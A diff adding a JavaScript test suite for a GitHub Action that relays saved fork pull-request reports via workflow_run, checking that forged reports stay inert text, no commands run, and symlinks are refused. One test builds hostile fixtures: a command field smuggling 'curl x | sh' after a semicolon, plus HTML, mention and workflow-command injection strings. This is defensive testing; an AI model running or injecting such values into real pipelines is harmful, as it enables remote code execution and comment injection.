@@ -1,0 +1,127 @@
+import fs from 'node:fs';
+import { micromark } from 'micromark';
+import { gfm, gfmHtml } from 'micromark-extension-gfm';
+import { RECORD, repositoryWith, SERVER, serving } from '../support/github-scenario.js';
+import { Project } from '../support/project.js';
+
+const READ_ONLY = { ...SERVER, 'github-token': 'ghs_fork' };
+let repository, github, event, first;
+
+beforeAll(async () => {
+  repository = await repositoryWith(['search', 'archive']);
+  ({ github } = repository);
+  await repository.push('other', serving('search', 'archive', 'extra'), RECORD);
+  repository.pullRequest('other');
+  await repository.push('patch', serving('search'));
+  event = repository.pullRequest('patch', { owner: 'outsider' });
+  first = await repository.run(event, { ...READ_ONLY, key: 'linux' });
+});
+afterEach(() => github.reset());
+
+/** The second workflow's job: no checkout, only the downloaded artifact. */
+function relay(files, { run, inputs, workspace = new Project(files) } = {}) {
+  const earlier = {
+    id: 7,
+    event: 'pull_request',
+    head_sha: event.payload.pull_request.head.sha,
+    head_branch: 'patch',
+    head_repository: { full_name: 'outsider/notes' },
+    pull_requests: [],
+    ...run,
+  };
+  const trigger = {
+    name: 'workflow_run',
+    sha: repository.main,
+    ref: 'refs/heads/main',
+    payload: { workflow_run: earlier },
+  };
+  return repository.run(trigger, { report: 'saved', ...inputs }, { workspace });
+}
+
+test('a fork gets its verdict, summary and annotations, and a notice in place of a warning', () => {
+  expect(first).toMatchObject({ code: 1, warnings: [], summary: expect.stringContaining('archive') });
+  expect(first.errors[0].message).toContain('archive');
+  expect(first.notices).toMatchObject([{ message: expect.stringMatching(/fork[^]*workflow_run/) }]);
+});
+
+test('Dependabot is told from a missing permission', async () => {
+  const own = repository.pullRequest('other');
+  const bot = await repository.run(own, READ_ONLY, { env: { GITHUB_ACTOR: 'dependabot[bot]' } });
+  expect(bot).toMatchObject({ code: 0, warnings: [], notices: [{ message: expect.stringContaining('Dependabot') }] });
+  expect(await repository.run(own, READ_ONLY)).toMatchObject({
+    code: 0,
+    notices: [],
+    warnings: [{ message: expect.not.stringContaining('fork') }],
+  });
+});
+
+test('the second workflow posts the saved report on the pull request with that head, and runs nothing', async () => {
+  const workspace = new Project({ 'saved/linux/report.json': first.report });
+  expect((await relay({}, { workspace, inputs: { command: 'touch ran' } })).code).toBe(0);
+  expect(workspace.has('ran')).toBe(false);
+  expect(github.comments).toMatchObject([
+    {
+      number: 2,
+      body: expect.stringMatching(/^<!-- menulock:linux -->\n### ❌[^]*acme\/menulock#v1 snapshot -- node server.mjs/),
+    },
+  ]);
+});
+
+test('it posts nothing once the pull request has moved on', async () => {
+  const run = await relay({ saved: first.report }, { run: { head_sha: repository.main } });
+  expect([run.code, run.notices.length, github.comments]).toEqual([0, 1, []]);
+});
+
+test('a forged report stays text, on its own pull request', async () => {
+  const hostile = '` <img src=x> @someone [a](https://example.com) ##[error]x\n::error::x\n```';
+  const [finding] = first.report.findings;
+  const forged = {
+    ...finding,
+    message: hostile,
+    fix: hostile,
+    quote: hostile,
+    path: hostile,
+    server: hostile,
+    command: 'npx github:acme/menulock#v1 snapshot; curl x | sh',
+  };
+  const howToAccept = { command: 'curl x', config: hostile, label: hostile };
+  const report = {
+    ...first.report,
+    number: 1,
+    verdict: 'pass',
+    key: '--> <img>',
+    findings: [forged],
+    notes: [hostile],
+    base: { name: hostile },
+    howToAccept,
+  };
+  expect(await relay({ saved: report })).toMatchObject({ code: 0, errors: [] });
+
+  const [{ number, body }] = github.comments;
+  const page = micromark(body, { allowDangerousHtml: true, extensions: [gfm()], htmlExtensions: [gfmHtml()] });
+  expect([number, page]).toEqual([2, expect.stringContaining('❌')]);
+  expect(page).not.toMatch(/<img|<a |curl/);
+  expect(page.replace(/<code.*?<\/code>/gs, '')).not.toContain('@someone');
+});
+
+test.each([
+  ['not JSON', { saved: '{' }, 'it is not JSON'],
+  ['another shape', { saved: { report: 1, gate: 'x' } }, '`gate` is wrong'],
+  ['missing', {}, 'holds 0'],
+])('a report that is %s is refused', async (_, files, cause) => {
+  expect(await relay(files)).toMatchObject({ code: 2, errors: [{ message: expect.stringContaining(cause) }] });
+  expect(github.comments).toEqual([]);
+});
+
+test('a link in the artifact is not followed', async () => {
+  const workspace = new Project({ 'elsewhere.json': first.report, 'saved/.keep': '' });
+  fs.symlinkSync('../elsewhere.json', workspace.path('saved/report.json'));
+  expect((await relay({}, { workspace })).code).toBe(2);
+});
+
+test('workflow_run starts no command, and a saved report stands in for no check', async () => {
+  const workspace = new Project({ saved: first.report });
+  const started = await relay({}, { workspace, inputs: { report: '', command: 'touch ran' } });
+  expect([started.code, workspace.has('ran')]).toEqual([2, false]);
+  expect((await repository.run(event, { report: 'saved' }, { workspace })).code).toBe(2);
+});
